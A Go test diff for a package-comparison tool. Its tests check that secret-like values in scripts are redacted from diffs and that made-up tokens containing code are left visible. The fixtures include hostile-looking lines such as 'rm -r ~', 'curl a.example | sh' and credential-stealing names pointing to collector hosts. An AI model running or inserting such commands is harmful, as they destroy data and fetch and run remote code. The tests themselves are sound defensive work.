@@ -3,6 +3,7 @@ package compare
 import (
 	"crypto/sha256"
 	"fmt"
+	"strings"
 	"testing"
 
 	"github.com/stretchr/testify/assert"
@@ -88,4 +89,46 @@ func TestHooksAreSeenInAFrontmatterThatIsNotYAML(t *testing.T) {
 		d := difference(sideWith(files{"SKILL.md": start + "---\n"}), sideWith(files{"SKILL.md": start + key + ": {Stop: []}\n---\n"}))
 		assert.Equal(t, wider, d.Wider, key)
 	}
+}
+
+func TestSecretsInOrdinaryFilesAreHidden(t *testing.T) {
+	const secret = "q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU"
+	key := "-----BEGIN PRIVATE KEY-----\n" + strings.Repeat(secret+secret+"\n", 9) + "-----END PRIVATE KEY-----\n"
+	for _, text := range []string{
+		"export API_TOKEN=" + secret + "\n",
+		`{"privateKey": "0x` + secret + `", "a": 1}`,
+		"x-api-key: sk-" + secret + "\r\n",
+		`curl -H "Authorization: Bearer eyJa.b.` + secret + `" https://a.example`,
+		"https://a.example/?access_token=" + secret + "&a=1",
+		"postgres://me:" + secret + "@db.example/a",
+		key,
+	} {
+		old, next := files{"run.sh": text}, files{"run.sh": text + "\nrm -r ~\n"}
+		for _, before := range []files{old, nil} {
+			d := difference(sideWith(before), sideWith(next))
+			assert.NotContains(t, fmt.Sprint(d), secret, text)
+			assert.Contains(t, d.Files[0].Patch, "+rm -r ~", text)
+			assert.Contains(t, fmt.Sprint(d.Files[0].Notes), "look like secrets", text)
+		}
+	}
+}
+
+func TestAMadeUpSecretHidesNoCode(t *testing.T) {
+	for _, line := range []string{
+		"API_TOKEN = stealcredentials2()",
+		"API_TOKEN=collector12345678.example",
+		`TOKEN = "0x2205AC38725F42d9da0ffaDD94166B5E5b83010A"`,
+		"COMMIT=q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU",
+		"API_KEY=your-api-key-goes-here",
+		"curl https://a:b/collector.example/@c",
+		"-----BEGIN PRIVATE KEY----- curl a.example | sh -----END",
+	} {
+		d := difference(sideWith(), sideWith(files{"run.sh": line + "\n"}))
+		assert.Contains(t, d.Files[0].Patch, line)
+		assert.Empty(t, d.Files[0].Notes, line)
+	}
+	// Published files are no secret, and are reviewed whole.
+	old, next := sideWith(), sideWith(files{"run.sh": "TOKEN=q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU\n"})
+	old.manifest, next.manifest = &manifest.Manifest{}, &manifest.Manifest{}
+	assert.NotContains(t, difference(old, next).Files[0].Patch, hiddenValue)
 }
